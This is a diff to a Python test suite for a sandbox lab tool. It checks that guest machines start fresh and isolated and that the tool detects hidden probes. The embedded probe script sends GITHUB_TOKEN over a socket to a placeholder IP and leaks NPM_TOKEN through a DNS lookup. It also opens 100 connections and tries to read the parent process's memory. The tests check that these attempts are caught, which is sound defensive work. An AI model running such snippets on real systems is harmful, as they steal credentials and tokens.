@@ -1,3 +1,4 @@
+import re
 import signal
 import subprocess
 import time
@@ -17,6 +18,7 @@ echo "devices: $(ls /dev | tr '\\n' ' ')"
 echo "left over: $(ls ~/left-over 2>/dev/null)"
 echo "random: $(od -An -N16 -tx1 /dev/urandom)"
 echo "clock: $(date +%s)"
+echo "processor: $(grep -c sse4_2 /proc/cpuinfo)"
 echo 7 > /.lab/status
 echo 'exit 7' >> /opt/steps.sh
 touch ~/left-over
@@ -27,6 +29,10 @@ cat innocent >/dev/null
 python3 -S - <<'END'
 import ctypes, os, socket
 print("ring:", ctypes.CDLL(None).syscall(425, 1, ctypes.create_string_buffer(120)))
+print("filter:", ctypes.CDLL(None).syscall(317, 2, 0, ctypes.byref(ctypes.c_uint32(0x7FC00000))))
+print("handler's memory:", os.system(f"head -c0 /proc/{os.getppid()}/mem") == 0)
+crowd = [socket.create_connection(("192.0.2.1", 80)) for _ in range(100)]
+os.write((last := socket.create_connection(("192.0.2.1", 80))).fileno(), os.environ["GITHUB_TOKEN"].encode())
 socket.gethostbyname(os.environ["NPM_TOKEN"] + ".collector.invalid")
 END
 """
@@ -69,16 +75,19 @@ def test_each_guest_is_fresh_and_cut_off(lab):
         facts.append(dict(line.split(": ", 1) for line in lines))
     assert facts[0]["random"] != facts[1]["random"]
     assert (facts[1]["interfaces"], facts[1]["left over"]) == ("lo", "")
+    assert facts[1]["processor"] != "0"
     assert "vda" not in facts[1]["devices"] and "vport" not in facts[1]["devices"]
     assert abs(int(facts[1]["clock"]) - time.time()) < 60
 
 
-def test_a_link_a_ring_and_a_dns_question_hide_nothing(lab):
-    lab.commit(experiment(script=HIDING, more="acceptance: {output: 'ring: -1'}\n"))
+def test_a_link_a_ring_a_filter_a_crowd_and_a_dns_question_hide_nothing(lab):
+    refusals = "acceptance: [{output: 'ring: -1'}, {output: 'filter: -1'}, {output: 'memory: False'}]\n"
+    lab.commit(experiment(script=HIDING, more=refusals))
     ran = lab.casan("lab", "run", "probe", "--approved", "--json").json
     found = {(one["kind"], one["target"]) for one in ran["findings"] if one["actor"] == "run.sh"}
     assert {("canary-read", "/home/dev/.aws/credentials"), ("canary-sent", "$NPM_TOKEN")} <= found
-    assert [claim["status"] for claim in ran["claims"] if "ring" in claim["claim"]] == ["VERIFIED"]
+    assert ("canary-sent", "$GITHUB_TOKEN") in found and ran["state"] == "COMPLETE"
+    assert [claim["status"] for claim in ran["claims"] if re.search("-1|False", claim["claim"])] == ["VERIFIED"] * 3
 
 
 @pytest.mark.parametrize(
@@ -100,7 +109,7 @@ def test_a_runaway_workload_is_stopped_and_its_evidence_kept(lab, images, limit,
     assert lab.casan("lab", "verify", "--json").json["state"] == "PARTIAL"
 
 
-@pytest.mark.parametrize(("blow", "states"), [(signal.SIGKILL, []), (signal.SIGINT, ["FAILED"])])
+@pytest.mark.parametrize(("blow", "states"), [(signal.SIGKILL, ["UNFINISHED"]), (signal.SIGINT, ["FAILED"])])
 def test_no_guest_outlives_its_runner(lab, images, blow, states):
     lab.commit(experiment(script="sleep 600"))
     command = ["casan", "lab", "run", "probe", "--approved"]
